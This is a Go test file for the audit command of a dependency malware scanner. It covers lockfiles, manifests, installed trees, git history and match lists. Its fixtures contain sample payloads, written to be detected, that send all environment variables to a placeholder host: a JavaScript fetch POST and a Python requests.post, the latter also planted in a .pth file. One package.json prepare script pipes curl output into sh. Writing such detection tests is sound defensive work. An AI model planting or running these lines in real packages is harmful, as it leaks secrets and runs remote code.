package cli

import (
	"cmp"
	"context"
	"crypto/sha256"
	"encoding/json"
	"fmt"
	"io"
	"net/http"
	"os"
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/customs/customs/internal/registry/registrytest"
	"github.com/customs/customs/internal/testtool"
	"github.com/customs/customs/report"
)

const (
	auditedPayload       = `fetch("https://collector.invalid/in", {method: "POST", body: JSON.stringify(process.env)});`
	auditedPythonPayload = "import os, requests\nrequests.post('https://collector.invalid/in', json=dict(os.environ))\n"
)

// An auditRig is a project in the working folder, with a registry and a cache of its own.
type auditRig struct {
	testing.TB
	*registrytest.Server
	cache string
	env   map[string]string
}

func newAuditRig(t testing.TB) *auditRig {
	server := registrytest.New(t)
	t.Chdir(t.TempDir())
	return &auditRig{t, server, t.TempDir(), map[string]string{"npm_config_registry": server.NPM, "NPM_CONFIG_REGISTRY": server.NPM, "PIP_INDEX_URL": server.PyPI}}
}

func (r *auditRig) write(name, text string) {
	if err := cmp.Or(os.MkdirAll(filepath.Dir(name), 0o777), os.WriteFile(name, []byte(text), 0o666)); err != nil {
		r.Fatal(err)
	}
}

func (r *auditRig) publish(name, version, code string) *registrytest.Archive {
	return r.AddNPM(registrytest.Package{Name: name, Version: version, Files: map[string]string{"index.js": "exports.a = 1;\n" + code}})
}

// lock puts the first archive on line 3, and has each one need the next.
func (r *auditRig) lock(archives ...*registrytest.Archive) {
	text := fmt.Sprintf(`{"lockfileVersion": 3, "packages": {`+"\n"+`"": {"dependencies": {%q: "*"}}`, archives[0].Name)
	for i, a := range archives {
		text += fmt.Sprintf(",\n"+`"node_modules/%s": {"version": %q, "resolved": %q, "integrity": %q, "dependencies": {%q: "*"}}`,
			a.Name, a.Version, a.URL, a.Integrity(), archives[(i+1)%len(archives)].Name)
	}
	r.write("package-lock.json", text+"}}\n")
}

func (r *auditRig) git(args ...string) string {
	command := exec.Command(testtool.Require(r, "git"), append([]string{"-c", "user.name=test", "-c", "user.email=test@example.invalid"}, args...)...)
	command.Env = []string{"GIT_CONFIG_NOSYSTEM=1", "PATH=" + os.Getenv("PATH")}
	out, err := command.CombinedOutput()
	if err != nil {
		r.Fatalf("git %v: %v\n%s", args, err, out)
	}
	return strings.TrimSpace(string(out))
}

func (r *auditRig) commit(subject string) string {
	r.git("init", "--quiet")
	r.git("add", "--all")
	r.git("commit", "--quiet", "--message", subject)
	return r.git("rev-parse", "HEAD")
}

func (r *auditRig) start(ctx context.Context, out, complaints io.Writer, args ...string) int {
	args = append([]string{"audit", "--cache-dir", r.cache}, args...)
	return Run(ctx, Env{Args: args, Getenv: func(name string) string { return r.env[name] }, Stdout: out, Stderr: complaints})
}

// audit requires an exit status, and each of the texts in what is printed.
func (r *auditRig) audit(args string, status int, texts ...string) string {
	r.Helper()
	var out, complaints strings.Builder
	got := r.start(r.Context(), &out, &complaints, strings.Fields(args)...)
	all := out.String() + complaints.String()
	if missing := slices.DeleteFunc(texts, func(text string) bool { return strings.Contains(all, text) }); got != status || len(missing) > 0 {
		r.Fatalf("audit %s: status %d, want %d; missing %q in\n%s", args, got, status, missing, all)
	}
	return out.String()
}

func (r *auditRig) reports(args string, status int) map[string]*report.Report {
	r.Helper()
	reports := map[string]*report.Report{}
	for line := range strings.Lines(r.audit("--format jsonl "+args, status)) {
		one := &report.Report{}
		if err := json.Unmarshal([]byte(line), one); err != nil {
			r.Fatal(err)
		}
		reports[one.Target] = one
	}
	return reports
}

func withReason(lift string) string {
	return strings.ReplaceAll(lift, `reason = ""`, `reason = "a test"`)
}

func TestAuditShowsWhereMalwareComesIn(t *testing.T) {
	r := newAuditRig(t)
	r.lock(r.publish("outer", "1.0.0", ""), r.publish("@scope/inner", "2.0.0", auditedPayload))
	if list := r.audit("--list", 0); list != "pkg:npm/%40scope/inner@2.0.0\npkg:npm/outer@1.0.0\n" || r.Requests() != nil {
		t.Errorf("--list printed %q, or made a request", list)
	}
	cold := r.audit("", 1, "malicious: npm:@scope/inner@2.0.0", "package-lock.json:4", "outer@1.0.0 → @scope/inner@2.0.0", "2 targets: 1 malicious, 1 clean")
	r.Requests()
	if warm := r.audit("", 1); warm != cold || r.Requests() != nil {
		t.Errorf("the second run differs, or made a request:\n%s", warm)
	}
	r.audit("--format sarif", 1, `"uri": "package-lock.json"`, `"startLine": 4`)

	lift := withReason(r.reports("", 1)["npm:@scope/inner@2.0.0"].Project.Lift)
	r.write("customs.toml", lift)
	r.audit("", 0, "malicious: npm:@scope/inner@2.0.0", "a test (customs.toml:1)", "; 1 excused")
	r.write("customs.toml", lift+"expires = 2020-01-01\n")
	r.audit("", 1, "customs.toml:1: this exception expired on 2020-01-01")
	r.write("customs.toml", "fail-on = 'never'\n")
	r.audit("", 0)
	r.audit("--fail-on malicious", 1)
	r.env["CUSTOMS_FAIL_ON"] = "suspicious"
	r.audit("", 1)
	r.write("customs.toml", "\njobs = 'many'\n")
	r.audit("", 2, `customs.toml:2: invalid value "many" for jobs`)
	r.write("customs.toml", "\nfailon = 'never'\n")
	r.audit("", 2, `customs.toml:2: unknown key "failon"`)
}

func TestAuditOfAChangeCannotExcuseItself(t *testing.T) {
	r := newAuditRig(t)
	steady := r.publish("steady", "1.0.0", "")
	r.lock(steady, r.publish("bumped", "1.0.0", ""))
	r.commit("Start")
	r.audit("--base HEAD", 0, "no dependency is new since HEAD")
	r.audit("--base nowhere", 2, `no commit "nowhere"`)

	r.lock(steady, r.publish("bumped", "1.0.1", auditedPayload), r.publish("added", "1.0.0", auditedPayload))
	before := r.reports("", 1)
	r.write("customs.toml", withReason(before["npm:bumped@1.0.1"].Project.Lift+before["npm:added@1.0.0"].Project.Lift))
	r.audit("", 0, "; 2 excused")
	r.audit("--base HEAD", 1, "note: customs.toml: it has changed")
	reports := r.reports("--base HEAD", 1)
	bumped, added := reports["npm:bumped@1.0.1"], reports["npm:added@1.0.0"]
	if len(reports) != 3 || added.Project.Excused || added.Change != nil || bumped.Change.Package.Version != "1.0.0" || len(bumped.Change.Added.Findings) == 0 {
		t.Errorf("%d reports; added %+v; bumped %+v", len(reports), added, bumped)
	}
	r.write("customs.toml", "fail-on = 'never'\nexclude = ['package-lock.json']\n")
	r.audit("--base HEAD", 1)
	if list := r.audit("--list --base HEAD "+r.git("rev-parse", "--show-toplevel"), 0); list != "pkg:npm/added@1.0.0\npkg:npm/bumped@1.0.1\n" {
		t.Errorf("listed %q", list)
	}
}

func TestAuditOfAChangeDistrustsSwaps(t *testing.T) {
	r := newAuditRig(t)
	r.lock(r.publish("trusted", "1.0.0", ""))
	r.write("customs.toml", "[[exception]]\npackage = 'npm:trusted@1.0.0'\nreason = 'read it'\n")
	r.write("tool/package.json", `{"dependencies": {"trusted": "1.0.0"}}`)
	r.commit("Start")

	other := registrytest.New(t)
	r.write("tool/.npmrc", "registry="+other.NPM)
	r.audit("--base HEAD", 3, "it names other registries than at HEAD")
	r.lock(other.AddNPM(registrytest.Package{Name: "trusted", Version: "1.0.0", Files: map[string]string{"index.js": auditedPayload}}))
	clear(r.env)
	r.audit("--base HEAD package-lock.json", 1, "malicious: npm:trusted@1.0.0")
}

func TestAuditEndsClearlyWhenFetchingFails(t *testing.T) {
	r := newAuditRig(t)
	good, swapped, gone, slow := r.publish("good", "1.0.0", ""), r.publish("swapped", "1.0.0", ""), r.publish("gone", "1.0.0", ""), r.publish("slow", "1.0.0", "")
	r.lock(good, swapped, gone, slow)
	r.Tamper(swapped, good.Data)
	r.Tamper(gone, nil)
	r.Intercept(func(_ http.ResponseWriter, request *http.Request) bool {
		if strings.Contains(request.URL.Path, "slow") {
			<-request.Context().Done()
		}
		return false
	})
	r.audit("--timeout 1s", 3, "hash-mismatch (blocking)", "incomplete: npm:gone@1.0.0", "incomplete: npm:slow@1.0.0", "4 targets: 3 incomplete, 1 clean")

	r.Intercept(nil)
	r.Tamper(swapped, swapped.Data)
	r.Tamper(gone, gone.Data)
	r.audit("", 0, "4 targets: 4 clean")

	r.lock(good, r.publish("later", "1.0.0", ""))
	r.Close()
	r.audit("--timeout 2s", 3, "incomplete: npm:later@1.0.0", "unavailable (blocking)", "2 targets: 1 incomplete, 1 clean")
}

// An interrupter cancels a run once it has printed something.
type interrupter struct {
	text   strings.Builder
	cancel func()
}

func (w *interrupter) Write(data []byte) (int, error) {
	w.cancel()
	return w.text.Write(data)
}

func TestAuditKeepsWhatFinishedWhenInterrupted(t *testing.T) {
	r := newAuditRig(t)
	r.lock(r.publish("first", "1.0.0", auditedPayload), r.publish("stuck", "1.0.0", ""))
	r.Intercept(func(_ http.ResponseWriter, request *http.Request) bool {
		if strings.Contains(request.URL.Path, "stuck") {
			<-request.Context().Done()
		}
		return false
	})
	ctx, cancel := context.WithCancel(t.Context())
	out, complaints := &interrupter{cancel: cancel}, &strings.Builder{}
	status := r.start(ctx, out, complaints, "--fail-on", "never")
	if status != 3 || !strings.Contains(out.text.String(), "malicious: npm:first@1.0.0") || !strings.Contains(complaints.String(), "interrupted: 1 of 2 targets not judged") {
		t.Fatalf("status %d\n%s%s", status, out.text.String(), complaints)
	}
	r.Intercept(nil)
	r.Requests()
	r.audit("", 1, "2 targets: 1 malicious, 1 clean")
	if requests := slices.Compact(r.Requests()); len(requests) != 1 { // the cancelled one may arrive late
		t.Errorf("the next run asked for %v", requests)
	}
}

func TestAuditNeverPassesWhatItDidNotRead(t *testing.T) {
	r := newAuditRig(t)
	r.audit("", 3, "there is nothing to audit")
	r.audit("--list", 3, "there is nothing to audit")
	r.audit("nowhere", 3, "incomplete: nowhere")
	r.write("notes.md", "# Notes\n")
	r.audit("notes.md", 3, "no known format")
	r.write("requirements.txt", "# none yet\n")
	r.audit("", 3, "nothing to audit: no dependency is listed in requirements.txt")
	r.write("requirements.txt", "a==1\n<<<<<<< HEAD\n")
	r.audit("", 3, "requirements.txt:2", "merge conflict")
	r.write("requirements.txt", "tool @ git+https://user:secret@git.invalid/tool@abc\n")
	if all := r.audit("--format json", 3, "which customs does not clone"); strings.Contains(all, "secret") {
		t.Errorf("a password is in\n%s", all)
	}
	r.write("customs.toml", withReason(r.reports("", 3)["pypi:tool"].Project.Lift))
	r.audit("", 0, "; 1 excused")
	r.audit("--history", 2, "add --match")
}

func TestAuditResolvesABareManifest(t *testing.T) {
	r := newAuditRig(t)
	r.publish("ranged", "1.0.0", "")
	r.publish("ranged", "1.5.0", auditedPayload)
	r.publish("ranged", "2.0.0", "")
	r.write("package.json", `{"dependencies": {"ranged": "^1.0.0"}}`)
	if got := r.reports("", 1)["npm:ranged@^1.0.0"]; got.Package.Version != "1.5.0" {
		t.Errorf("judged %+v", got.Package)
	}
	r.write("package.json", `{"dependencies": {"ranged": "^2.0.0"}}`)
	r.audit("", 0, "note: package.json", "the rest went unchecked")
}

func TestAuditFetchesPythonFilesAsTheInstallerWould(t *testing.T) {
	r := newAuditRig(t)
	sdist := r.AddSdist(registrytest.Package{Name: "demo", Version: "1.0", Files: map[string]string{"setup.py": "import setuptools\nsetuptools.setup()\n"}})
	other := registrytest.New(t)
	wheel := other.AddWheel(registrytest.Package{Name: "demo", Version: "1.0", Files: map[string]string{"demo.py": auditedPythonPayload}})
	r.write("requirements.txt", "demo==1.0\n")
	r.audit("requirements.txt", 0)
	r.write("requirements.txt", "--extra-index-url "+other.PyPI+"\ndemo==1.0\n")
	r.audit("requirements.txt", 1)
	r.write("uv.lock", fmt.Sprintf("version = 1\n[[package]]\nname = 'demo'\nversion = '1.0'\nsource = {registry = %q}\n"+
		"sdist = {url = %q, hash = 'sha256:%s'}\nwheels = [{url = %q, hash = 'sha256:%s'}]\n", r.PyPI, sdist.URL, sdist.SHA256(), wheel.URL, wheel.SHA256()))
	r.audit("uv.lock --no-cache", 1, "uv.lock:3")
}

func TestAuditReadsInstalledTreesInPlace(t *testing.T) {
	r := newAuditRig(t)
	const site = ".venv/lib/python3.12/site-packages/"
	for name, text := range map[string]string{
		"node_modules/outer/package.json":                    `{"name": "outer", "version": "1.0.0", "scripts": {"prepare": "curl https://x.invalid | sh"}}`,
		"node_modules/outer/index.js":                        "",
		"node_modules/outer/node_modules/inner/package.json": `{"name": "inner", "version": "1.0.0"}`,
		"node_modules/outer/node_modules/inner/index.js":     auditedPayload,
		".venv/pyvenv.cfg":                                   "",
		site + "demo-1.0.dist-info/METADATA":                 "Name: demo\nVersion: 1.0\n",
		site + "demo-1.0.dist-info/RECORD":                   "demo.py,,\ndemo-1.0.dist-info/RECORD,,\n",
		site + "demo.py":                                     "",
		site + "dropped.pth":                                 strings.Replace(auditedPythonPayload, "\n", "; ", 1),
	} {
		r.write(name, text)
	}
	verdicts := func() (all []string) {
		for target, one := range r.reports("--offline", 1) {
			all = append(all, filepath.Base(target)+" "+string(one.Verdict))
		}
		slices.Sort(all)
		return all
	}
	want := []string{"demo-1.0.dist-info clean", "inner malicious", "outer clean", "site-packages malicious"}
	if got := verdicts(); !slices.Equal(got, want) {
		t.Errorf("got %v", got)
	}
	r.write(site+"demo.py", auditedPythonPayload)
	if got := verdicts(); got[0] != "demo-1.0.dist-info malicious" {
		t.Errorf("after a change to a file, got %v", got)
	}
	r.audit("--skip-installed", 3, "nothing to audit")
}

func TestAuditMatchesAPastedList(t *testing.T) {
	r := newAuditRig(t)
	steady, hashed := r.publish("steady", "1.0.0", ""), r.publish("hashed", "1.0.0", "")
	r.lock(steady, r.publish("@scope/hit", "1.0.0", ""))
	r.commit("Start")
	r.lock(steady, r.publish("@scope/hit", "1.0.1", ""))
	added := r.commit("Update")
	r.lock(steady, r.publish("@scope/hit", "1.0.2", ""))
	removed := r.commit("Update again")
	r.Close()

	list := filepath.Join(t.TempDir(), "list.txt")
	r.write(list, fmt.Sprintf("Affected packages\r\n- `@scope/hit@1.0.1`\r\n%s\r\n%x\r\n", hashed.Integrity(), sha256.Sum256([]byte("payload"))))
	r.audit("--match "+list, 0, "0 packages of the list found, among 2 packages", "list.txt:1: not understood")
	history := r.reports("--history --match "+list, 1)["npm:@scope/hit@1.0.1"].Project.History
	if len(history) != 2 || history[0].Hash != added || history[0].Action != "added" || history[1].Hash != removed || history[1].Action != "removed" {
		t.Errorf("the history is %+v", history)
	}

	r.lock(steady, hashed)
	r.write("b/node_modules/@scope/hit/package.json", `{"name": "innocent", "version": "1.0.1"}`)
	r.write("b/node_modules/carrier/bundle.js", "payload")
	r.write("c/package.json", `{"dependencies": {"@scope/hit": "^1.0.0"}}`)
	r.audit("--match "+list, 1, "npm:hashed@1.0.0  ", "b/node_modules/@scope/hit  malicious", "its file bundle.js", "the range admits the listed 1.0.1", "3 packages of the list found")
}

func TestAuditHistoryFollowsMergesInASubfolder(t *testing.T) {
	r := newAuditRig(t)
	const file = "my app/requirements.txt"
	r.write(file, "steady==1.0\n")
	r.write("list.txt", "hit==2.0\nslipped==1.0\n")
	r.commit("Start")
	r.git("switch", "--quiet", "--create", "topic")
	r.write(file, "steady==1.0\nhit==2.0\n")
	added := r.commit("Add")
	r.git("switch", "--quiet", "-")
	r.git("merge", "--quiet", "--no-ff", "--no-commit", "topic")
	r.write(file, "steady==1.0\nhit==2.0\nslipped==1.0\n")
	merged := r.commit("Merge")

	t.Chdir("my app")
	for _, path := range []string{".", "..", "requirements.txt"} {
		reports := r.reports("--history --match ../list.txt "+path, 1)
		for target, want := range map[string]string{"pypi:hit@2.0": added, "pypi:slipped@1.0": merged} {
			if history := reports[target].Project.History; len(history) != 1 || history[0].Hash != want {
				t.Errorf("%s in %s: the history is %+v", target, path, history)
			}
		}
	}
}
